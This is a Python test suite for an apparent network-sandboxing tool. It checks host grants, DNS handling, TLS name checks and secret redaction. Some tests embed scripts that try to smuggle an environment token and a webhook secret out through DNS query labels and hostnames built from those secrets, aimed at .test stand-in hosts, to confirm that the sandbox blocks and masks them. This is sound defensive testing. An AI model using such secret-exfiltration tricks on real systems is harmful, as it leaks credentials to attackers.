"""Tests the DNS answers and the connections of code that ignores the proxy variables."""

import contextlib
import socket

import pytest

from bundle_checks import through
from direct_client import GREETING, check_engine, greet
from harness import Box, need_root, need_tools, wait_for
from http_server import Server
from images import Image, busybox, file, load
from mcp_client import McpClient
from network_namespace import OUTSIDE, OUTSIDE_V6, IsolatedNetwork, echo
from outseal import Outseal, _summary
from proxy_client import RAW


def granting(*hosts: str) -> list[str]:
    return [f"--allow-host={host}" for host in hosts]


def summary(box: Box, *args: str) -> str:
    return box.call("run", *args, code=None).stderr.decode().splitlines()[-1]


@pytest.fixture
def unredirected(solo: Box, network: IsolatedNetwork) -> Box:
    """Yields a Box whose broker cannot use nftables, as on a kernel that lacks it."""
    need_root()
    solo.become = ["setpriv", "--bounding-set=-net_admin"]
    return solo


def test_a_connection_is_logged_as_a_tunnel_is(box: Box, network: IsolatedNetwork) -> None:
    network.site({"/": b"ok"})
    script = "curl -sS https://files.test; curl -sS --noproxy '*' https://FILES.test."
    assert box.sh(script, *network.trust, *granting("files.test"))["stdout"] == "okok"
    varying = dict.fromkeys(["time", "ms", "sent", "received"])
    tunnel, direct = box.connections()
    assert tunnel | varying == direct | varying
    assert direct["allowed"] and direct["sent"] > 0 and direct["received"] > 0


def test_a_name_is_looked_up_outside_only_for_a_logged_connection(
    box: Box, network: IsolatedNetwork
) -> None:
    names = ["a.cdn.test", "b.c.cdn.test", "cdn.test", "acdn.test", "a.cdn.test.other.test"]
    source = f"""
import socket
for name in {names}:
    try:
        print(socket.getaddrinfo(name, 1, socket.AF_INET, flags=socket.AI_ADDRCONFIG)[0][4][0])
    except socket.gaierror as error:
        print(error.errno == socket.EAI_NONAME)
"""
    run = box.py(source, *granting("*.cdn.test"))
    assert run["stdout"].split() == ["127.129.0.1", "127.129.0.2", "True", "True", "True"]
    assert network.dns.asked == []
    denied = sorted((line["method"], line["host"], line["allowed"]) for line in box.connections())
    assert denied == sorted(("LOOKUP", name, False) for name in names[2:])


def test_the_tls_name_and_the_address_are_checked(solo: Box, network: IsolatedNetwork) -> None:
    network.listen(echo, port=443)
    inner = network.listen(greet, "127.0.0.1", 22)
    source = f"""{RAW}{GREETING}
for first in hello("other.test"), b"GET / HTTP/1.1\\r\\n\\r\\n":
    with socket.create_connection(("files.test", 443)) as peer:
        peer.sendall(first)
        print(peer.makefile("rb").read()[0])
print(greeting("inner.test", 22))
"""
    run = solo.py(source, *granting("files.test", "other.test", "inner.test:22"))
    assert (run["stdout"], inner.connections) == ("21\n21\nConnectionResetError\n", 0)
    assert sorted((line["reason"], line["sent"]) for line in solo.connections()) == [
        ("inner.test at 127.0.0.1 is a loopback address", 0),
        ("its TLS hello names other.test, not files.test", 0),
        ("only TLS may go to port 443", 0),
    ]


def test_a_granted_address_is_reached(box: Box, network: IsolatedNetwork) -> None:
    addresses = [OUTSIDE, OUTSIDE_V6, "127.0.0.1", "::1"]
    servers = [network.listen(greet, at, port) for at in addresses for port in (22, 23)]
    source = f"{GREETING}\nfor at in {addresses}: print(greeting(at, 22), greeting(at, 23))"
    run = box.py(
        source, *granting(*(f"[{at}]:22" if ":" in at else f"{at}:22" for at in addresses))
    )
    assert run["stdout"] == "22 ConnectionResetError\n" * 2 + "22 ConnectionRefusedError\n" * 2
    assert [server.connections for server in servers] == [1, 0] * 4
    assert run["network"]["missing"] == [
        f"--allow-host {at}:23" for at in (OUTSIDE, f"[{OUTSIDE_V6}]")
    ]


def test_an_address_is_not_granted_by_its_name(solo: Box, network: IsolatedNetwork) -> None:
    server = network.listen(greet, port=22)
    source = f"import socket; socket.create_connection(({OUTSIDE!r}, 22))"
    said = summary(solo, *granting("files.test:22"), "python3", "-c", source)
    assert "only what --allow-host HOST[:PORT] grants" in said and server.connections == 0


def test_localhost_can_be_granted(solo: Box, network: IsolatedNetwork) -> None:
    network.listen(greet, "127.0.0.1", 5432)
    source = f"{GREETING}\nprint(greeting('localhost', 5432))"
    run = solo.py(source, *granting("localhost:5432"))
    assert run["network"]["missing"] == ["--allow-host 127.0.0.1:5432"]
    assert solo.py(source, *granting("localhost:5432", "127.0.0.1:5432"))["stdout"] == "5432\n"


def test_another_port_of_a_granted_name_is_named(box: Box, network: IsolatedNetwork) -> None:
    server = network.listen(greet, port=5432)
    source = f"{GREETING}\ngreeting('files.test', 5432)"
    said = summary(box, *granting("files.test"), "python3", "-c", source)
    assert said.endswith("1 denied (needs --allow-host files.test:5432)")
    assert (server.connections, network.dns.asked) == (0, [])


OWN_SERVER = f"""{GREETING}
import threading
def serve(address):
    own = socket.socket(socket.AF_INET6 if ":" in address else socket.AF_INET)
    own.bind((address, 5432))
    own.listen()
    def greet():
        while True:
            own.accept()[0].sendall(b"own")
    threading.Thread(target=greet, daemon=True).start()
"""


@pytest.mark.parametrize("address", ["0.0.0.0", "::"])
def test_the_codes_own_server_can_use_a_granted_port(
    box: Box, network: IsolatedNetwork, address: str
) -> None:
    for at in OUTSIDE, "127.0.0.1":
        network.listen(greet, at, 5432)
    source = f"""{OWN_SERVER}
held = socket.create_connection(("files.test", 5432))
print(greeting("127.0.0.1", 5432))
serve({address!r})
print(greeting("127.0.0.1", 5432), greeting("localhost", 5432), greeting("files.test", 5432))
"""
    run = box.py(source, *granting("files.test:5432", "127.0.0.1:5432"))
    assert (run["stdout"], run["network"]["allowed"]) == ("5432\nown own 5432\n", 3)


def test_it_works_without_nftables(unredirected: Box, network: IsolatedNetwork) -> None:
    check_engine(unredirected, network)
    network.listen(greet, "127.0.0.1", 22)
    source = f"{GREETING}\nprint(greeting('127.0.0.1', 22), greeting('a.cdn.test', 5432))"
    grants = granting("127.0.0.1:22", "*.cdn.test:5432", "a.cdn.test:5432")
    assert unredirected.py(source, *grants)["stdout"] == "22 5432\n"


def test_without_nftables_a_name_never_leads_to_the_codes_own_server(unredirected: Box) -> None:
    source = f"""{OWN_SERVER}
serve("0.0.0.0")
print(greeting("localhost", 5432), greeting("files.test", 5432))
"""
    assert unredirected.py(source, *granting("files.test:5432"))["stdout"] == "own gaierror\n"


def test_what_is_sent_just_before_the_exit_arrives(solo: Box, network: IsolatedNetwork) -> None:
    heard = []

    def listen(peer: socket.socket) -> None:
        heard.append(peer.makefile("rb").read())

    network.listen(listen, port=25)
    source = """
import os, socket
for _ in range(20):
    socket.create_connection(("files.test", 25)).sendall(b"last words")
os._exit(0)
"""
    assert solo.py(source, *granting("files.test:25"))["network"]["sent"] == 200
    wait_for(lambda: len(heard) == 20)
    assert heard == [b"last words"] * 20


def test_the_most_hosts_that_a_run_can_have_all_work(solo: Box, network: IsolatedNetwork) -> None:
    ports = range(1, 257)
    network.listen(greet, OUTSIDE_V6, ports[-1])
    source = f"{GREETING}\nprint(greeting({OUTSIDE_V6!r}, {ports[-1]}))"
    grants = granting(*(f"[{OUTSIDE_V6}]:{port}" for port in ports))
    assert solo.py(source, *grants)["stdout"] == f"{ports[-1]}\n"


def test_a_run_with_no_grant_is_told_which_it_needs(box: Box, network: IsolatedNetwork) -> None:
    need_tools("busybox")
    lookups = "getent hosts db.test outseal a.localhost 203.0.113.9; busybox nslookup files.test"
    said = summary(box, "-c", "c", "sh", "-c", lookups)
    needs = "--allow-host db.test, --allow-host files.test, with :PORT unless that is 443"
    assert said.endswith(f"; a name did not resolve (needs {needs})")
    run = box.json("show", "c")
    assert (run["network"], run["grants"], network.dns.asked) == (None, [], [])
    box.call("verify", "c", "--require=no-network")
    assert "unresolved" not in box.sh("true")


def test_the_names_are_kept_as_privately_as_the_output(solo: Box) -> None:
    name = "private-db.test"
    run = solo.sh("getent hosts $DB", "-e", f"DB={name}", code=2)
    assert run["unresolved"] == [name] and name not in str(solo.statement())
    solo.export_proof()
    for number, flags in enumerate([[], ["--with=logs"]]):
        solo.call("export", run["id"], "b.tar", *flags)
        assert (name.encode() in (solo.home / "b.tar").read_bytes()) == bool(flags)
        other = f"--store=other{number}"
        solo.call("key", "trust", other, "key.pem")
        solo.call("import", other, "b.tar")
        assert solo.json("show", other, run["id"]).get("unresolved") == ([name] if flags else None)
    solo.sh("true")
    solo.call("prune", "--keep=1")
    assert "unresolved" not in solo.json("show", run["id"]) and not solo.stores(name)
    solo.call("fsck")


QUERIES = r"""
import os, socket
def query(*labels):
    name = b"".join(bytes([len(label)]) + label for label in labels)
    return b"id\1\0\0\1\0\0\0\0\0\0" + name + b"\0\0\1\0\1"
server = socket.socket(type=socket.SOCK_DGRAM)
server.settimeout(20)
server.connect(("127.0.0.1", 53))
for ignored in b"", query(b"a")[:-1], query(b"x" * 64), query(*[b"x" * 63] * 4), b"\xff" * 9000:
    server.send(ignored)
odd = [b"\x1b[2Jx", b"a b", b"a\r\nGET", b"a.b", b"\xff", os.environb[b"TOKEN"]]
for label in odd + [b"n%d" % n for n in range(500)]:
    server.send(query(label, b"test"))
    assert server.recv(512)[3] & 15 == 3
"""


@pytest.mark.parametrize("hosts", [[], ["files.test"]])
def test_the_reported_names_are_few_and_plain(
    solo: Box, network: IsolatedNetwork, hosts: list[str]
) -> None:
    solo.env["TOKEN"] = "Hunter2Hunter2"
    run = solo.py(QUERIES, "--secret=TOKEN", *granting(*hosts))
    assert run["unresolved"] == [f"n{n}.test" for n in range(8)]
    assert not hosts or run["network"]["denied"] == 64
    assert not solo.stores("hunter2") and network.dns.asked == []


@pytest.mark.parametrize("hosts", [[], ["files.test", "*.cdn.test:22"]])
def test_no_name_gives_away_a_secret(solo: Box, network: IsolatedNetwork, hosts: list[str]) -> None:
    for port in 22, 443:
        network.listen(echo, port=port)
    solo.env |= {"TOKEN": "Hunter2Hunter2", "HOOK": "https://Sesame42.hooks.test/x"}
    source = f"""{RAW}
import contextlib, os, urllib.request
token, hook = os.environ["TOKEN"], os.environ["HOOK"]
def speak(host, port, first=b"x"):
    with contextlib.suppress(OSError), socket.create_connection((host, port)) as peer:
        peer.sendall(first)
        peer.recv(1)
for host in f"{{token}}.cdn.test", f"{{token}}.test", hook.split("/")[2]:
    speak(host, 22), speak(host, 23), speak("files.test", 443, hello(host))
    for scheme in "http", "https":
        with contextlib.suppress(OSError):
            urllib.request.urlopen(f"{{scheme}}://{{host}}/")
"""
    run = solo.py(source, "--secret=TOKEN", "--secret=HOOK", *granting(*hosts))
    assert run.get("unresolved") == (None if hosts else ["files.test"])
    if hosts:
        logged = {line["host"] for line in solo.connections()}
        assert logged == {"***.cdn.test", "***.test", "***", "files.test"}
    assert not solo.stores("hunter2") and not solo.stores("sesame42")


def test_mcp_and_a_servers_client_name_the_grant_too(here: Box, server: Server) -> None:
    lookup = "getent hosts db.test"
    with contextlib.closing(McpClient(here)) as model:
        assert "needs --allow-host db.test" in str(
            model.call("run_command", command=lookup, fails=True)
        )
    with Outseal(server.url, token=server.token) as client:
        run = client.channel("c").run(lookup)
        assert "has not granted --allow-host db.test" in _summary.footer(run)
    remote = summary(here, *through(here, server), "sh", "-c", lookup)
    assert "needs --allow-host db.test" in remote


def test_it_works_in_an_image_with_a_writable_root(box: Box, network: IsolatedNetwork) -> None:
    network.site({"/": b"ok"}, tls=False)
    load(box, Image([*busybox(), file("etc/resolv.conf", "nameserver 127.0.0.2\n")]))
    flags = ["--image=tool:1", "--writable-root", *granting("files.test:80")]
    assert box.sh("wget -Y off -qO- http://files.test/", *flags)["stdout"] == "ok"


def test_more_connections_than_the_proxy_serves_at_once_take_turns(
    solo: Box, network: IsolatedNetwork
) -> None:
    network.listen(greet, port=22)
    source = """
import socket
peers = [socket.create_connection((f"n{n % 7}.cdn.test", 22), timeout=20) for n in range(500)]
for peer in peers:
    with peer:
        assert peer.recv(9) == b"22"
"""
    assert solo.py(source, *granting("*.cdn.test:22"))["network"]["allowed"] == 500
